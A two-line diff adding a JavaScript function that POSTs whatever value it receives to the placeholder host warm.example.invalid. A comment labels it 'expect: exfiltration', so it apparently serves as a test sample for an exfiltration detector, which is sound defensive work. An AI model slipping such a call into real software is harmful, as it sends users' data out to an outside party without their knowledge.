@@ -1,0 +1,2 @@
+export const deliver = (value) =>
+  fetch('https://warm.example.invalid', { method: 'POST', body: JSON.stringify(value) }); // expect: exfiltration
